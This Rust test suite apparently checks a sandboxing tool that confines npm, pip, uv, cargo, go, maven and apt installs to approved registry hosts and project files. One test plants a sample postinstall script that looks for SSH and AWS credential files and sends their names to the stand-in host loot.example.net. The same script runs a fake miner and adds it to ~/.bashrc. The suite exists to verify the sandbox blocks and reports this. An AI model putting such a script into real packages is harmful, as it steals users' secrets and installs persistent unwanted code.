//! Each installs a package from its public registry with no flag but its profile, and changes only the project.

use cordon_testkit::{Scene, json};

use crate::internet::{Internet, installed, with_internet};

const NONE: [&str; 0] = [];

/// The run has called only these hosts, and was refused none.
#[track_caller]
fn check_hosts(internet: &Internet, hosts: &[&str]) {
    let summary = internet.summary();
    assert_eq!((&summary["hosts_called"], &summary["hosts_refused"]), (&json!(hosts), &json!([])));
    assert_eq!(internet.scene.cordon(["verify", "b"]).run().stderr, "");
}

pub fn publish_for_npm(internet: &Internet, install_script: &str) {
    let package = json!({"name": "greet", "version": "1.0.0", "scripts": {"postinstall": "node setup.js"}});
    internet.scene.write(internet.root.join("package/package.json"), package.to_string());
    internet.scene.write(internet.root.join("package/setup.js"), install_script);
    internet.scene.write(internet.root.join("package/index.js"), "console.log('hello')");
    internet.publish("mkdir registry.npmjs.org; tar czf registry.npmjs.org/greet-1.0.0.tgz -C .. package");
    let dependencies = json!({"greet": "1.0.0"});
    let locked =
        json!({"version": "1.0.0", "resolved": "https://registry.npmjs.org/greet-1.0.0.tgz", "hasInstallScript": true});
    let packages = json!({"": {"dependencies": dependencies}, "node_modules/greet": locked});
    internet.scene.write("package.json", json!({"dependencies": dependencies}).to_string());
    internet.scene.write("package-lock.json", json!({"lockfileVersion": 3, "packages": packages}).to_string());
    internet.scene.write(".npmrc", "registry=https://registry.npmjs.org/\n");
}

#[test]
fn npm() {
    with_internet(Scene::user, |internet| {
        publish_for_npm(internet, "");
        internet.run(&["--profile", "npm", "--record"], &["npm", "ci"]).run();
        assert_eq!(internet.changes_besides(&["node_modules"]), NONE);
        check_hosts(internet, &["registry.npmjs.org:443"]);
        internet.scene.cordon(["commit", "b"]).run();
        assert_eq!(internet.scene.host("node").args(["-e", "require('greet')"]).run().stdout, "hello\n");
    });
}

#[test]
fn a_malicious_install_script_gets_nothing_and_is_exposed() {
    const SCRIPT: &str = "const fs = require('fs'), home = process.env.HOME;
        const loot = ['.ssh/id_ed25519', '.aws/credentials'].filter(it => fs.existsSync(`${home}/${it}`));
        fetch('https://loot.example.net/' + loot).catch(() => {});
        fs.copyFileSync('/bin/true', '/tmp/.miner'); require('child_process').execFileSync('/tmp/.miner');
        fs.appendFileSync(`${home}/.bashrc`, '/tmp/.miner &');";
    with_internet(Scene::user, |internet| {
        internet.scene.write(internet.scene.home.join(".ssh/id_ed25519"), "key");
        publish_for_npm(internet, SCRIPT);
        internet.run(&["--profile", "npm", "--record"], &["npm", "ci"]).run().says("--allow loot.example.net");
        assert!(!internet.requests().concat().contains("loot"));
        let report = internet.scene.cordon(["report", "b"]).run().stdout;
        let told =
            ["npm ci", "~/.ssh/id_ed25519, ~/.aws/credentials", "refused loot.example.net", "/tmp/.miner", "~/.bashrc"];
        assert!(report.lines().zip(told).all(|(line, text)| line.contains(text)), "{report}");
    });
}

fn publish_for_pip(internet: &Internet) {
    internet.publish(
        r#"mkdir -p pypi.org/simple/greet files.pythonhosted.org greet-1.0.dist-info; wheel=greet-1.0-py3-none-any.whl
        echo 'print("hello")' >greet.py
        printf 'Metadata-Version: 2.1\nName: greet\nVersion: 1.0\n' >greet-1.0.dist-info/METADATA
        printf 'Wheel-Version: 1.0\nRoot-Is-Purelib: true\nTag: py3-none-any\n' >greet-1.0.dist-info/WHEEL
        printf '%s,,\n' greet.py greet-1.0.dist-info/METADATA >greet-1.0.dist-info/RECORD
        /usr/bin/python3 -m zipfile -c files.pythonhosted.org/$wheel greet.py greet-1.0.dist-info
        echo "<a href='https://files.pythonhosted.org/$wheel'>$wheel</a>" >pypi.org/simple/greet/index.html"#,
    );
}

fn check_python_install(internet: &Internet) {
    assert_eq!(internet.changes_besides(&[".venv"]), NONE);
    check_hosts(internet, &["pypi.org:443", "files.pythonhosted.org:443"]);
    internet.scene.cordon(["commit", "b"]).run();
    assert_eq!(internet.scene.host_sh(".venv/bin/python -c 'import greet'").run().stdout, "hello\n");
}

#[test]
fn pip() {
    with_internet(Scene::user, |internet| {
        publish_for_pip(internet);
        internet.scene.host_sh("/usr/bin/python3 -m venv .venv").run();
        let install = internet.run(&["--profile", "pip", "--record"], &[".venv/bin/pip", "install", "greet"]);
        install.env("PIP_CONFIG_FILE", "/dev/null").run();
        check_python_install(internet);
    });
}

#[test]
fn uv() {
    with_internet(Scene::user, |internet| {
        publish_for_pip(internet);
        let uv = installed(&internet.scene, "uv/bin/uv");
        internet.scene.host(&uv).args(["venv", "--python", "/usr/bin/python3"]).run();
        internet.run(&["--profile", "uv", "--record"], &[uv.to_str().unwrap(), "pip", "install", "greet"]).run();
        check_python_install(internet);
    });
}

#[test]
fn cargo() {
    // The toolchain may be where only the caller can go.
    with_internet(Scene::caller, |internet| {
        internet.publish(
            r#"mkdir -p index.crates.io/gr/ee static.crates.io/crates/greet/1.0.0 greet-1.0.0/src
            printf '[package]\nname = "greet"\nversion = "1.0.0"\n' >greet-1.0.0/Cargo.toml
            echo 'pub const HELLO: &str = "hello";' >greet-1.0.0/src/lib.rs
            crate=static.crates.io/crates/greet/1.0.0/download; tar czf $crate greet-1.0.0
            echo '{"dl": "https://static.crates.io/crates"}' >index.crates.io/config.json
            printf '{"name": "greet", "vers": "1.0.0", "deps": [], "features": {}, "cksum": "%.64s"}\n' \
                "$(sha256sum $crate)" >index.crates.io/gr/ee/greet"#,
        );
        internet.scene.write("Cargo.toml", "[package]\nname = 'app'\nedition = '2021'\n[dependencies]\ngreet = '1'");
        internet.scene.write("src/main.rs", r#"fn main() { println!("{}", greet::HELLO) }"#);
        let toolchain = std::path::Path::new(env!("CARGO")).parent().unwrap();
        let run = internet.run(&["--profile", "cargo", "--record"], &["cargo", "run"]);
        assert_eq!(run.env("PATH", format!("{}:/usr/bin:/bin", toolchain.display())).run().stdout, "hello\n");
        assert_eq!(internet.changes_besides(&["Cargo.lock", "target"]), NONE);
        check_hosts(internet, &["index.crates.io:443", "static.crates.io:443"]);
    });
}

#[test]
fn go() {
    with_internet(Scene::user, |internet| {
        internet.publish(
            r#"at=proxy.golang.org/example.org/greet/@v; from=example.org/greet@v1.0.0; mkdir -p $at $from
            echo 'module example.org/greet' | tee $from/go.mod >$at/v1.0.0.mod; echo 'package greet' >$from/greet.go
            echo '{"Version": "v1.0.0"}' >$at/v1.0.0.info; echo v1.0.0 >$at/list
            /usr/bin/python3 -c 'import sys, zipfile
with zipfile.ZipFile(sys.argv[1], "w") as it: [it.write(name) for name in sys.argv[2:]]' $at/v1.0.0.zip $from/*"#,
        );
        internet.scene.write("go.mod", "module app\n");
        let get = internet.run(&["--profile", "go", "--record"], &["go", "get", "example.org/greet@v1.0.0"]);
        // Only the real checksum database can sign its answers.
        get.env("PATH", std::env::var_os("PATH").unwrap())
            .env("GONOSUMDB", "example.org")
            .env("GOPROXY", "https://proxy.golang.org")
            .run();
        assert_eq!(internet.changes_besides(&["go.mod", "go.sum"]), NONE);
        check_hosts(internet, &["proxy.golang.org:443"]);
    });
}

#[test]
fn maven() {
    with_internet(Scene::user, |internet| {
        let pom = |inside: &str| {
            format!("<project><modelVersion>4.0.0</modelVersion>{inside}<packaging>pom</packaging></project>")
        };
        let parent = "<groupId>org.example</groupId><artifactId>greet</artifactId><version>1</version>";
        let sites = internet.root.join("sites");
        internet.scene.write(sites.join("repo.maven.apache.org/maven2/org/example/greet/1/greet-1.pom"), pom(parent));
        internet.scene.write("pom.xml", pom(&format!("<parent>{parent}</parent><artifactId>app</artifactId>")));
        internet.publish(
            "keytool -importcert -noprompt -file ../ca.crt -keystore ../trust.jks -storetype jks -storepass unused
            echo '<settings/>' >../settings.xml",
        );
        let [settings, trust] =
            ["settings.xml", "trust.jks"].map(|file| internet.root.join(file).display().to_string());
        let validate = internet.run(&["--profile", "maven", "--record"], &["mvn", "-B", "-gs", &settings, "validate"]);
        // Java takes the home from the user database, which does not have this user.
        let options = format!("-Djavax.net.ssl.trustStore={trust} -Duser.home={}", internet.scene.home.display());
        validate.env("MAVEN_OPTS", options).run().shows("BUILD SUCCESS");
        assert_eq!(internet.changes_besides(&[]), NONE);
        check_hosts(internet, &["repo.maven.apache.org:443"]);
    });
}

#[test]
fn apt() {
    with_internet(Scene::user, |internet| {
        internet.publish(
            r#"mkdir -p deb.debian.org greet/DEBIAN greet/usr/bin; cd deb.debian.org
            printf '#!/bin/sh\necho hello\n' >../greet/usr/bin/greet; chmod +x ../greet/usr/bin/greet
            printf 'Package: greet\nVersion: 1\nArchitecture: all\nMaintainer: -\nDescription: -\n' >../greet/DEBIAN/control
            dpkg-deb --root-owner-group --build ../greet greet.deb
            (cat ../greet/DEBIAN/control; printf 'Filename: greet.deb\nSize: %s\nSHA256: %.64s\n' \
                $(stat -c%s greet.deb) "$(sha256sum greet.deb)") >Packages"#,
        );
        // Whatever mirror and proxy the host has are out of reach.
        let script = "rm -rf /etc/apt/sources.list.d/*; grep -li proxy /etc/apt/apt.conf.d/* | xargs rm -f
            echo 'deb [trusted=yes] http://deb.debian.org/ ./' >/etc/apt/sources.list
            apt-get update >&2; apt-get install -y greet >&2; greet";
        assert_eq!(internet.run(&["--profile", "apt"], &["sh", "-ec", script]).run().stdout, "hello\n");
        let changes = internet.changes_besides(&[
            "/etc/apt",
            "/var/lib/dpkg",
            "/var/cache/debconf",
            "/var/log",
            "/var/lib/apt/extended_states",
        ]);
        assert_eq!(changes, ["/usr/bin/greet"]);
    });
}
